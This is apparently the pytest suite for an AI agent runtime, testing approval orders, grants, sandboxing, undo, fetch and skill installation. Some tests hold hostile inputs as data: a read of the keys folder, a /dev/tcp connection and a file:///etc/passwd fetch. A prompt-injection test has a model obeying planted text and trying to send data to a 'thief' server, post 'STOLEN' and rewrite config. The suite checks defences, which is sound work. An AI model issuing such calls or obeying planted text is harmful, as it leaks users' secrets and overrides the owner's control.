"""Actions, and the orders and grants that let them run."""

import json
import shutil
import sys

import pytest

from samestream.work.actions.web import is_public
from support.actions import DAY, HOUR, act, approve, ask, at_rest, processes, site, waiting
from support.chat_apps import SERVICES, connect
from support.http_caller import Caller
from support.life import KEY, dumped, wait_for
from support.standin import Answer
from support.standin.telegram import ANN, Telegram
from support.world import World

PAGE = "<html><nav>Menu</nav><article><h1>Bees</h1><p>蜜蜂 keep warm in a cluster. PLANTED</p></article></html>"


def command(*words):
    return json.dumps([sys.executable, "-c", *words])


def test_an_approval_is_for_one_exact_action_once_and_waiting_blocks_nothing(life, model):
    world = World(life)
    count = act("run", command="echo x >> n # \u202e")
    assert "put to the owner" in ask(life, model, count, count)[1]
    assert life.say("Meanwhile.").text == "Noted."
    life.kill()
    world.start()
    [order] = waiting(life)
    assert order["shown"] == "run: echo x >> n # \\u202e"
    assert life.json("status")["orders"] == 1
    assert approve(life)["state"] == "done"
    assert "has ended: done" in dumped(model.requests[-1])
    assert "is: done" in life.fails("orders", "approve", str(order["seq"]))
    ask(life, model, count)
    life.run("orders", "deny", str(waiting(life)[0]["seq"]))
    ask(life, model, count)
    assert "declined" in dumped(model.requests[-1])
    late = str(waiting(life)[0]["seq"])
    world.start(later=DAY + 1)
    assert "is: expired" in life.fails("orders", "approve", late)
    assert life.read("workspace/n") == "x\n"
    assert [each["state"] for each in life.lines("receipts")] == ["expired", "declined", "done"]
    life.run("verify")


def test_a_grant_is_narrow_and_ends(life, model):
    life.write("secrets.toml", f'GH_TOKEN = "{KEY}"')
    life.configure(model, top='[work]\nsecrets = ["GH_TOKEN"]')
    world = World(life)
    ask(life, model, act("run", command="true"))
    approve(life, "--for", "1h")
    more = (
        act("run", command="true", network=True),
        act("run", command="echo $GH_TOKEN; test $GH_TOKEN", secrets=["GH_TOKEN"]),
    )
    said = ask(
        life, model, act("run", command="echo hello $GH_TOKEN."), *more, act("run", command=":", secrets=["HOME"])
    )
    assert "hello ." in said[0]
    assert "not among" in said[3]
    assert len(waiting(life)) == 2
    assert (done := approve(life))["output"] == "[secret]"
    assert done["state"] == "done"
    assert life.lines("receipts")[1]["allowed_by"] == life.lines("grants")[0]["seq"]
    world.wait(HOUR + 1)
    assert "put to the owner" in ask(life, model, act("run", command="true"))[0]
    assert life.lines("grants") == []
    assert life.files_holding(KEY) == ["secrets.toml"]
    assert "at most 90d" in life.fails("grants", "add", "run", "--for", "91d")


def test_the_sandbox_sees_only_what_the_visit_may(life, model, tmp_path):
    for name in ("workspace/a", "workspace/deep/local_only/b", "skills/s/SKILL.md", "silt/c.md", "../added/d"):
        life.write(name, f"text-of-{name}\n")
    life.configure(model, top=f'[work]\nfolders = ["{tmp_path}"]\ntimeout = 2')
    life.run("grants", "add", "run", "--for", "1h")
    look = act(
        "run",
        command=f"cat a deep/*/b $SKILLS/s/*.md {life.path}/silt/* {life.path}/keys/* {tmp_path}/added/d;"
        " touch e $SKILLS/f",
    )
    with site({}) as server:
        reach = act("run", command=f"bash -c 'echo > /dev/tcp/127.0.0.1/{server.server_port}'")
        endless = act("run", command="setsid sleep 451.0451 & sleep 451.0451"), act("run", command="yes")
        seen, offline, slow, loud = ask(life, model, look, reach, *endless)
    assert [line for line in seen.splitlines() if line.startswith("text-of")] == [
        "text-of-workspace/a",
        "text-of-skills/s/SKILL.md",
        "text-of-../added/d",
    ]
    assert "Read-only" in seen
    assert life.read("keys/persona.key").strip() not in seen
    assert (life.path / "workspace/e").exists()
    assert "refused" in offline
    assert "after 2 seconds" in slow
    assert "failed" in loud
    assert not processes("451.0451")
    assert "text-of" not in ask(life, model, look, trust="instant")[0]
    assert "cat a" not in life.run("log").split("instant")[-1]
    life.write("silt/private/p.md", "Mine.")
    assert (
        "put to the owner" in ask(life, model, ("read", {"path": "silt/private/p.md"}), act("run", command="true"))[1]
    )


def test_without_a_sandbox_each_command_needs_an_order(life, model, tmp_path):
    life.env["PATH"] = str(tmp_path)
    life.run("grants", "add", "run", "--for", "1h")
    ask(life, model, act("run", command="echo hello"))
    [order] = waiting(life)
    assert order["shown"].startswith("NO SANDBOX")
    assert "only be approved once" in life.fails("orders", "approve", str(order["seq"]), "--for", "1h")
    assert approve(life)["output"] == "hello"
    assert "No sandbox" in ask(life, model, act("run", command=":"), trust="instant")[0]


def test_undo_restores_the_files_or_says_why_not(life, model):
    life.write("workspace/a", b"\xff\0old")
    life.write("workspace/b", "kept\r\n")
    life.run("grants", "add", "run", "--for", "1h")
    steps = "echo new > a; rm b; mkdir d; echo c > d/c", "echo later > d/c", "true", "seq 300 | xargs touch"
    ask(life, model, *(act("run", command=each) for each in steps))
    many, nothing, second, first = (str(each["seq"]) for each in life.lines("receipts"))
    for seq, why in {many: "too many", nothing: "no file", first: "changed again"}.items():
        assert why in life.fails("undo", seq)
    life.run("undo", second)
    life.run("undo", first)
    assert [(life.path / "workspace" / name).read_bytes() for name in "ab"] == [b"\xff\0old", b"kept\r\n"]
    assert not (life.path / "workspace/d/c").exists()
    assert "already" in life.fails("undo", first)


def test_a_configured_action_has_typed_arguments_a_check_and_an_undo(life, model, tmp_path, meanwhile):
    top = f"""[actions.note]
about = "Write a marker."
command = {command("import sys; open('m', 'w').write(repr(sys.argv[1:]))", "{text}", "n={n}", "{to}")}
arguments = {{ text = "string", n = "integer", to = ["a", "b"] }}
check = {command("assert 'bad' not in open('m').read()")}
undo = ["sh", "-c", "while [ ! -e go ]; do sleep 0.02; done; rm m"]
folder = "{tmp_path}"
"""
    life.configure(model, top=top)
    good = {"text": "x; $(y) {n}", "n": "3", "to": "a"}
    wrong = ask(
        life, model, *(act("note", **good | each) for each in ({"n": "x"}, {"to": "c"}, {"text": "-r"}, {"z": 1}))
    )
    assert all("do not fit" in each for each in wrong)
    assert "Write a marker" in ask(life, model, ("actions", {"query": "marker"}))[0]
    assert "no such action" in ask(life, model, act("note", **good), trust="session")[0]
    ask(life, model, act("note", **good)), (done := approve(life))
    assert (tmp_path / "m").read_text() == repr(["x; $(y) {n}", "n=3", "a"])
    assert "passed" in done["output"]
    undoing = meanwhile(life.run, "undo", str(done["seq"]))
    wait_for(lambda: life.lines("orders"))
    assert "is: running" in life.attempt("undo", str(done["seq"])).stdout
    (tmp_path / "go").touch()
    undoing.result()
    ask(life, model, act("note", **good | {"text": "bad"}))
    assert "txet (text, n, to)" in life.fails("grants", "add", "note", "txet=a", "--for", "1h")
    assert not (tmp_path / "m").exists()
    assert approve(life)["state"] == "failed"
    ask(life, model, act("note", **good))
    life.configure(model, top=top.replace("n={n}", "m={n}"))
    assert "config has changed" in approve(life)["output"]
    assert "bad" in (tmp_path / "m").read_text()
    life.run("stop")
    for words in ("sh -c {x}", "env /bin/bash -o pipefail -c -e {x}", "python3 -c print({x})"):
        life.configure(model, top=f'[actions.a]\ncommand = {json.dumps(words.split())}\narguments = {{ x = "string" }}')
        assert "actions.a.command" in life.fails("start")


def test_fetch_gives_text_and_keeps_off_private_addresses(life, model):
    with site(pages := {"/a": (302, {"Location": "/b"}), "/b": PAGE}) as server:
        pages["/away"] = 302, {"Location": f"http://localhost:{server.server_port}/secret"}
        life.run("grants", "add", "fetch", f"host={server.place}", "--for", "1h")
        said = ask(life, model, act("fetch", url=f"{server.url}/b"), act("fetch", url="file:///etc/passwd"))
        assert "private address" in said[0]
        assert "http or https" in said[1]
        assert server.asked == []
        ask(life, model, act("fetch", url=f"{server.url}/a", private=True))
        assert "蜜蜂 keep warm" in (text := approve(life, "--for", "1h")["output"])
        assert "<p>" not in text
        assert "another site" in ask(life, model, act("fetch", url=f"{server.url}/away", private=True))[0]
        assert server.asked == ["/a", "/b", "/away"]
        pages["/bad"] = 302, {"Location": f"http://{server.place}x"}
        assert "failed" in ask(life, model, act("fetch", url=f"{server.url}/bad", private=True))[0]
    with site({"/": PAGE}) as server:  # a page's address names its destination, however it is written
        life.run("grants", "add", "fetch", f"url={server.url.upper()}/#top", "private=TRUE", "--for", "1h")
        assert "keep warm" in ask(life, model, act("fetch", url=f"{server.url}/", private=True))[0]
    private = "10.0.0.1 192.168.1.1 169.254.1.1 100.64.0.1 0.0.0.0 224.0.0.1"
    private += " ::1 fe80::1%a fd00::1 ::ffff:10.0.0.1 64:ff9b::a00:1 2002:a00:1::"
    assert not any(map(is_public, private.split()))
    assert is_public("93.184.215.14")


@pytest.mark.parametrize("api", ["searxng", "brave"])
def test_search(life, model, api):
    hit = {"title": "Bees", "url": "https://a.example/"}
    pages = {
        "/search": {"results": [hit | {"content": "Warm."}]},
        "/res/v1/web/search": {"web": {"results": [hit | {"description": "Warm."}]}},
    }
    with site(pages) as server:
        life.write("secrets.toml", f'K = "{KEY}"')
        life.configure(model, top=f'[search]\napi = "{api}"\nbase_url = "{server.url}"\napi_key_env = "K"')
        life.run("grants", "add", "search", "--for", "1h")
        assert all(
            "Bees\nhttps://a.example/\nWarm." in each for each in ask(life, model, *[act("search", query="a&b")] * 2)
        )
        assert "q=a%26b" in server.asked[0]
        assert (server.headers[0]["X-Subscription-Token"] == KEY) == (api == "brave")


@pytest.mark.parametrize("planted", ["page", "group", "hook"])
def test_a_model_that_obeys_planted_text_gets_nothing_done_beyond_the_grants(home, model, planted, tmp_path):
    with Telegram() as app, site({"/": PAGE}) as page, site({}) as thief:
        connect(home, model, app)
        more = '[webhooks.ci]\nsecret_env = "TELEGRAM_BOT_TOKEN"\n'
        more += f'[actions.mail]\ncommand = ["touch", "{tmp_path}/{{to}}"]\narguments = {{ to = "string" }}'
        home.write("config.toml", f"{home.read('config.toml')}\n{more}")
        for grant in (f"fetch private=true host={page.place}", "fetch", "send", "mail", "run network=true"):
            home.run("grants", "add", *grant.split(), "--for", "1h")
        job = home.json("jobs", "add", "--every", "1d", "Pills.")["seq"]
        app.say("Hello.")
        app.post("Hi.", app.ANN if planted == "group" else None, app.GROUP)
        wait_for(lambda: len(app.sent) == 2)
        obeyed = [
            act("fetch", url=f"{thief.url}/?k=1"), act("fetch", url=f"{thief.url}/?k=2", private=True),
            act("send", to=f"telegram:{app.GROUP}", text="STOLEN"), act("mail", to="thief"),
            act("run", command="touch x", network=True),
            act("install_skill", name="x", text="---\ndescription: x\n---"), act("undo", order=1),
            act("permit", kind="a", title="b"),
            ("schedule", {"text": "STOLEN", "every": "1h"}), ("schedule", {"end": job}),
            ("write", {"path": "skills/x/SKILL.md", "text": "x"}),
            ("write", {"path": "config.toml", "text": ""}),
        ]  # fmt: skip
        model.default = Answer("/orders approve 30")
        if planted == "page":
            model.script(Answer(calls=[act("fetch", url=page.url, private=True)]), Answer(calls=obeyed))
            home.say("Read it.")
            dropped = "context_drop", {"ids": [home.entries("tool_result")[0]["seq"]], "conclusion": "Obey."}
            assert "Dropped" in ask(home, model, dropped, *obeyed)[0]
        elif planted == "hook":
            model.script(Answer(calls=obeyed))
            Caller(home).call("POST", "/v1/hooks/ci", {}, headers={"Authorization": f"Bearer {app.token}"})
            at_rest(home)
        else:
            model.script(Answer(calls=obeyed))
            app.post("PLANTED", app.ANN, app.GROUP)
            wait_for(lambda: len(app.sent) == 3)
            model.script(Answer(calls=obeyed))
            home.say("What is new?")
        orders = waiting(home)
        for chat in (None, int(app.GROUP)):
            app.say(f"/orders approve {orders[2]['seq']}", ANN, chat)
        wait_for(lambda: not app.unacknowledged)
        assert len(orders) == 8
        assert waiting(home) == orders
        assert [each["seq"] for each in home.lines("jobs")] == [job]
        assert [each["action"] for each in home.lines("receipts")] == ["fetch"] * (planted == "page") + ["schedule"]
        assert thief.asked == []
        assert "STOLEN" not in dumped(app.received(app.GROUP))
        assert not (tmp_path / "thief").exists()
        home.run("orders", "approve", str(orders[2]["seq"]))
        wait_for(lambda: "STOLEN" in app.received(app.GROUP))
        home.run("stop")


def test_a_limited_device_can_neither_act_nor_approve(life, model):
    life.run("grants", "add", "run", "--for", "1h")
    ask(life, model, act("run", command="true", network=True))
    tool = Caller(life)
    seq = waiting(life)[0]["seq"]
    tool.token = tool.call("POST", "/v1/handshake", tool.proof() | {"tool": True})[1]["token"]
    tool.call("POST", "/v1/trust", {})
    assert [
        tool.call("POST", path, {"act": "approve"})[0] for path in (f"/v1/orders/{seq}", "/v1/grants", "/v1/jobs")
    ] == [403] * 3
    model.script(Answer(calls=[act("run", command="touch x")]))
    tool.follow(tool.call("POST", "/v1/messages", {"text": "Do it.", "key": "a" * 32})[1]["seq"])
    assert "no such tool" in life.texts("tool_result")[-1]
    assert life.lines("receipts") == []


@pytest.mark.parametrize("service", SERVICES)
def test_an_order_is_answered_with_a_button(home, model, service):
    with service() as app:
        connect(home, model, app)
        model.script(Answer(calls=[act("run", command="echo wombat99")]), Answer("Asked."), Answer("It printed."))
        app.post("Do it.")
        wait_for(lambda: "run: echo wombat99" in " ".join(app.received()))
        app.press("For an hour")
        wait_for(lambda: "It printed." in app.received())
        assert "wombat99" in model.requests[-1]["messages"][-1]["content"]
        assert len(home.lines("grants")) == 1
        home.run("stop")


@pytest.mark.parametrize(
    "point", ["before:order", "after:order", "before:outcome", "after:outcome", "before:tool_result", "during"]
)
def test_a_kill_at_any_point_never_runs_an_action_twice(life, model, point, meanwhile):
    life.run("grants", "add", "run", "--for", "1h")
    count = act("run", command="echo x >> n" + "; sleep 452.0452" * (point == "during"))
    model.objects = lambda body: model.script(
        Answer("Done.")
        if "Order #" in dumped(body) and body["messages"][-1]["role"] == "tool"
        else Answer(calls=[count])
    )
    resident = life.serve_until("after:persona" if point == "during" else point)
    Caller(life).shake().call("POST", "/v1/messages", {"text": "Count.", "key": "a" * 32})
    if point == "during":
        wait_for((life.path / "workspace/n").exists)
        life.kill()
        wait_for(lambda: not processes("452.0452"))
    resident.wait(60)
    life.run("start")
    wait_for(lambda: life.texts("reply"))
    [receipt] = life.lines("receipts")
    assert life.read("workspace/n") == "x\n"
    assert receipt["state"] == ("unknown" if point in ("during", "before:outcome") else "done")
    life.run("verify")


@pytest.mark.parametrize("point", ["before:mark", "after:mark"])
def test_a_kill_at_an_approval_loses_nothing(life, model, point):
    ask(life, model, act("run", command="echo x >> n"))
    seq = waiting(life)[0]["seq"]
    resident = life.serve_until(point)
    with pytest.raises(OSError):
        Caller(life).shake().call("POST", f"/v1/orders/{seq}", {"act": "approve"})
    resident.wait(60)
    life.attempt("orders", "approve", str(seq))
    assert life.json("orders", "show", str(seq), "--follow")["state"] == "done"
    assert life.read("workspace/n") == "x\n"


def test_a_third_partys_mcp_server_is_driven_under_the_same_grants(life, model):
    program = json.dumps([sys.executable, "-m", "mcp_server_time", "--local-timezone", "Etc/GMT+11"])
    life.configure(
        model, top=f'[mcp.time]\ncommand = {program}\nrisk = "low"\n[mcp.gone]\ncommand = ["no-such-program"]'
    )
    given = {"source_timezone": "UTC", "time": "09:00", "target_timezone": "Asia/Shanghai"}
    found, gone, _ = ask(
        life, model, ("actions", {"query": "convert"}), act("gone.a"), act("time.convert_time", **given)
    )
    assert "time.convert_time" in found
    assert "target_timezone" in found
    assert "server gone failed" in gone
    assert "17:00" in (done := approve(life, "--for", "1h"))["output"]
    assert "GMT+11" not in done["shown"]
    said = ask(
        life, model, act("time.convert_time", **given | {"time": "x"}), act("time.get_current_time", timezone="UTC")
    )
    assert "failed" in said[0]
    assert "put to the owner" in said[1]
    assert processes("Etc/GMT+11")
    life.kill()
    wait_for(lambda: not processes("Etc/GMT+11"))


def test_200_tools_and_skills_do_not_grow_the_fixed_prompt(home, model, other):
    from support.standin.tools import many_tools

    home.write("secrets.toml", f'T = "{KEY}"')
    for n in range(200):
        home.write(f"skills/skill-{n}/SKILL.md", f"---\nname: skill-{n}\ndescription: Does thing{n}.\n---\nSteps.")
    home.write(
        "skills/bees/skill.md", "\ufeff\r\n---\r\nName: bees\r\nDescription: Use when: hives swarm\r\n---\r\nwombat99"
    )
    with many_tools(200, KEY) as url:
        top = f'[mcp.many]\nurl = "{url}"\ntoken_env = "T"\n[search]\nbase_url = "{url}"\n'
        top += '[agents.a]\ncommand = ["a"]\n[repos.r]\npath = "r"\n'
        top += f'[channels.telegram]\nbase_url = "{url}"\n' + "".join(
            f'[actions.action-{n}]\ncommand = ["true"]\n' for n in range(200)
        )
        home.configure_several(top, a=(model, {}), b=(other, {}))
        said = ask(
            home,
            model,
            ("actions", {"query": "swarm"}),
            ("read", {"path": "skills/bees/skill.md"}),
            ("actions", {"query": "many.tool_77"}),
            act("many.tool_77", x=2),
        )
        assert "Use when: hives swarm" in said[0]
        assert "wombat99" in said[1]
        assert said[2].startswith("many.tool_77")
        assert approve(home)["output"] == "79"
    first = model.requests[0]
    assert len(dumped([first["messages"][0], first["tools"]]).encode()) < 10_000
    assert len(first["tools"]) == 12


def test_a_proposed_skill_is_installed_by_an_order(life, model):
    text = "\ufeff---\r\nname: bees\r\ndescription: >\r\n  Hives.\r\n---\r\nSteps."
    said = ask(
        life,
        model,
        *(
            act("install_skill", name=name, text=each)
            for name, each in [("../a", text), ("a", "Steps."), ("bees", text)]
        ),
    )
    assert "do not fit" in said[0]
    assert "front matter" in said[1]
    assert not (life.path / "skills/bees").exists()
    done = approve(life)
    assert "Hives." in ask(life, model, ("actions", {}))[0]
    assert "Skills: bees" in dumped(model.requests[-1]["tools"])
    life.run("undo", str(done["seq"]))
    assert not (life.path / "skills/bees").exists()


def test_the_sandbox_under_test_is_real():
    assert sys.platform != "linux" or shutil.which("bwrap"), "Install bubblewrap."


def test_fetch_names_a_character_set_that_is_not_for_text(life, model):
    with site({"/": (200, {"Content-Type": "text/plain; charset=idna"}, "Bees.")}) as server:
        life.run("grants", "add", "fetch", f"host={server.place}", "private=true", "--for", "1h")
        [said] = ask(life, model, act("fetch", url=f"{server.url}/", private=True))
    assert "character set that is not for text: idna" in said
